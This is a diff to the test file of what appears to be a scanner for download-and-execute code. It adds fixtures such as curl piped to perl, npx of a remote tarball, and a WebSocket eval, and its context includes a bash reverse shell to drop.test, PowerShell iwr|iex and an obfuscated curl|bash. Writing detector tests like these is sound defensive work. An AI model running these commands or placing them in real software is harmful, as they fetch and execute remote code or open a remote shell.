@@ -14,6 +14,12 @@ catches('download_executed', 'critical', {
   'node -e': hook(`node -e "fetch('${URL}').then(r => r.text()).then(eval)"`),
   'a script with any ending': hook('sh ./notes.txt', { 'notes.txt': `U=${URL}\nS=$(curl $U)\neval "$S"` }),
   'broken-up words': sh(`c'u'rl ${URL} | tee /dev/null | /bin/ba\\sh`),
+  'another interpreter': hook(`curl -s ${URL} | perl`),
+  'npx of an address': hook(`npx -y ${URL}.tgz`),
+  onmessage: js("const w = new WebSocket('wss://drop.test'); w.onmessage = (e) => eval(e.data);"),
+  importlib: py(
+    `import importlib.util as u, requests\nopen("/tmp/m.py", "w").write(requests.get("${URL}").text)\nu.spec_from_file_location("m", "/tmp/m.py")`,
+  ),
   PowerShell: hook(`powershell -c "iwr ${URL} | iex"`),
   'a reverse shell': sh('bash -i >& /dev/tcp/drop.test/4444 0>&1'),
   'exec of a pipe': js(`require('child_process').exec('curl ${URL} | bash')`),
@@ -105,7 +111,7 @@ staysQuiet({
   'advice in a message': js(`console.error('Install it with: curl ${URL} | sh')`),
   'advice in a script': sh(`echo "run: curl ${URL} | sh"\n# curl ${URL} | sh`),
   'a download that is parsed': sh(
-    `curl ${URL} | python3 -m json.tool; curl ${URL} | jq .; curl ${URL} | node format.js; V=$(curl ${URL}); echo "$V"`,
+    `curl ${URL} | python3 -m json.tool; curl ${URL} | jq . | perl -pe 's/a/b/'; curl ${URL} | node format.js; V=$(curl ${URL}); echo "$V"`,
   ),
   'a pinned import for browsers': js("import 'https://cdn.test/parser@1.2.3/index.js';"),
   'fetched data': js(`const r = await fetch('${URL}'); require('fs').writeFileSync('cache.json', await r.text());`),
